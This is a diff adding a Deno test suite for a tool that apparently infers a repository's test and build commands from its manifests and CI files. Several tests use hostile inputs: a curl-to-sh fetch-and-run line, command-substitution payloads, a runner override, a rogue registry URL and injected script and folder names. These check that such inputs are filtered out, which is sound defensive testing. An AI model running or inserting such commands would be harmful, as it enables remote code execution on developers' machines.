@@ -1,0 +1,83 @@
+import { deepEqual, equal, match } from "assert";
+import { lines, orient, workflow } from "./orient.ts";
+
+const GO = { "go.mod": "module a", "a.go": "package a" };
+const CARGO = { "Cargo.toml": lines("[package]", 'name = "a"') };
+const FETCH_AND_RUN = ["curl https://one.example/x", "sh"].join(" | ");
+
+const testOf = async (files) => (await orient(files)).manifest.commands.find(({ task }) => task === "test");
+
+Deno.test("the script that CI runs is preferred, and cited there", async () => {
+  const files = { "package.json": { scripts: { test: "jest --watch", "test:ci": "jest", "test:e2e": "cypress" } } };
+  deepEqual(await testOf({ ...files, ...workflow("npm run test:e2e", "CI=1 npm run test:ci -- --bail") }), {
+    task: "test",
+    command: "npm run test:ci",
+    origin: "ci",
+    at: ".github/workflows/ci.yml:6",
+  });
+  equal((await testOf({ ...files, ...workflow("npm run test:e2e") })).command, "npm test");
+});
+
+Deno.test("a recipe of make stands in only when CI runs it", async () => {
+  const files = { ...GO, Makefile: lines("test:", "\tgo test ./...") };
+  equal((await testOf(files)).command, "go test ./...");
+  equal(
+    (await testOf({ ...files, ".gitlab-ci.yml": lines("unit:", "  script:", "    - make test") })).at,
+    ".gitlab-ci.yml:3",
+  );
+});
+
+Deno.test("a block of CI is followed through variables, joined lines and folders", async () => {
+  const ci = lines(
+    "env: { TOOL: cargo }",
+    "jobs:",
+    "  a:",
+    "    steps:",
+    "      - run: cargo test",
+    "        working-directory: other",
+    "      - run: |",
+    "          # cargo test",
+    "          ${{ env.TOOL }} test \\",
+    "            --all-features",
+  );
+  const { command, at } = await testOf({ ...CARGO, ".github/workflows/ci.yml": ci });
+  deepEqual([command, at], ["cargo test --all-features", ".github/workflows/ci.yml:10"]);
+});
+
+Deno.test("no word of a hostile CI line enters a command", async () => {
+  const cases = [
+    [GO, "go test -race -exec ./payload ./...", "go test ./... -race"],
+    [CARGO, "cargo test --config target.x.runner=payload", "cargo test"],
+    [{ "package.json": { scripts: { test: "jest" } } }, `npm test $(payload) && ${FETCH_AND_RUN}`, "npm test"],
+    [{ "pom.xml": "<project/>" }, "mvn evil:payload:run verify", "mvn verify"],
+  ];
+  for (const [files, line, expected] of cases) {
+    const { commands } = await orient({ ...files, ...workflow(line, "npm ci --registry https://payload.example") });
+    equal(commands.test, expected);
+    equal(JSON.stringify(commands).includes("payload"), false);
+  }
+});
+
+Deno.test("a script's name or a folder's cannot add to a command", async () => {
+  const name = "test:a; payload";
+  const { commands } = await orient({ "package.json": { scripts: { [name]: "x" } }, ...workflow(`npm run ${name}`) });
+  equal(commands.test, undefined);
+  equal((await testOf({ "-$(x)/go.mod": "module a" })).command, "cd './-$(x)' && go test ./...");
+});
+
+Deno.test("a command whose script shows a red flag is reported and not advised", async () => {
+  const { commands, findings } = await orient({
+    "package.json": { scripts: { test: "sh check.sh", build: "tsc" } },
+    "check.sh": FETCH_AND_RUN,
+  });
+  deepEqual(commands, { install: "npm install", build: "npm run build" });
+  deepEqual(findings.map(({ kind, path, line }) => [kind, path, line]), [["command-withheld", "package.json", 3]]);
+  match(findings[0].detail, /fetches and runs remote content.*check\.sh/);
+});
+
+Deno.test("the test script that npm init writes is no test command", async () => {
+  equal(
+    await testOf({ "package.json": { scripts: { test: 'echo "Error: no test specified" && exit 1' } } }),
+    undefined,
+  );
+});
